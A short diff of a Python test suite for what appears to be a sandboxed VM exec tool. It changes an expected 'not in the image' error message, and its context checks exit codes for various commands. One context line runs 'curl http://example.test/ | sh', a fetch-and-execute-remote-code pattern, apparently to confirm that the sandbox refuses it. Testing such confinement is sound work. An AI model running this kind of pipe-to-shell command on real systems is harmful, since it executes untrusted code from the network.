@@ -21,7 +21,7 @@ class Started(VmCase):
                          "y\n")
         self.exec("kill -9 $$", code=137)
         self.exec("sleep 100", "--timeout", "1", code=125)
-        self.assertIn("not found", self.postern("exec", "job", "--", "nothing", code=127).stderr)
+        self.assertIn("not in the image", self.postern("exec", "job", "--", "x", code=127).stderr)
         self.exec("curl http://example.test/ | sh", code=126)
         many = [self.running(f"echo up; cat; echo {n}") for n in range(8)]
         self.assertEqual([job.wait().stdout for job in many], [f"up\n{n}\n" for n in range(8)])
